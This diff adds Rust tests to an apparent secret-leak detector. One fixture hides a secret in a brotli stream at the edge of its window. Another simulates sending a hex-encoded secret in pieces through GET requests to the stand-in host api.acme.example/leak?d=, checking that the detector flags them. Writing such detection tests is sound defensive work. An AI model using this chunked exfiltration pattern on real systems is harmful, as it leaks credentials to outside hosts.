@@ -150,6 +150,11 @@ fn brotli_with_the_widest_window_is_read_for_8_mib() {
         /YF6EmPkpEoqCSowO5HvySg35y6sJFNg==";
     assert_eq!(outcome(BASE64.decode(early.as_bytes()).unwrap()), (true, true));
     assert_eq!(outcome(BASE64.decode(late.as_bytes()).unwrap()), (false, true));
+    // The secret comes first, and the start is copied again 14 bytes short of 8 MiB.
+    let far_copy = "zwv+PwDEArlNa7qp/Ar0BsgNThMcA8G3AccAB8ABNx2IZhwweZ5D98Z31K/96+NDpLDrT/udfbCl93pw9ByO+/PG1N\
+        vseXvvR73G33z7sDx1Vy+mZaEwqJ2uVs9334X8tF+8FLU2KZcl3Bv3n97ZLpVyQA0ahYUgW0gEVCwtDIoMC1gUotBI\
+        YogVQ5FXMFMIGobYhkBR8AZGYAExTDgqg7QvoGtIiLaQsCSwB5j/izrOAHE+AUACJAEr7LEEgjzKqOv//3cHAAE=";
+    assert_eq!(outcome(BASE64.decode(far_copy.as_bytes()).unwrap()), (true, true));
 }
 
 /// Blocks of 128 KiB of spaces around two that each hold half of `text`, which hides it from outside.
@@ -284,6 +289,17 @@ fn fields_are_joined_among_other_requests_and_for_one_peer_only() {
         assert_eq!(found(before, ["api.acme.example"; 2]), ["GITHUB_TOKEN"], "after {before}");
     }
     assert_eq!(found(0, ["api.acme.example", "other.test"]), [""; 0]);
+}
+
+#[test]
+fn earlier_values_of_a_field_are_not_blamed_for_the_pieces_after_them() {
+    let mut script =
+        sending((0..3).map(|number| http(&format!("GET api.acme.example/?d={number:032x}"), "")));
+    script.ok().call("export");
+    for piece in cut(&HEXLOWER.encode(AMBIENT.as_bytes())) {
+        script.send(&format!("GET api.acme.example/leak?d={piece}"), "");
+    }
+    assert!(script.only("canary-leak").evidence[0].summary.contains("/leak?d="));
 }
 
 #[test]
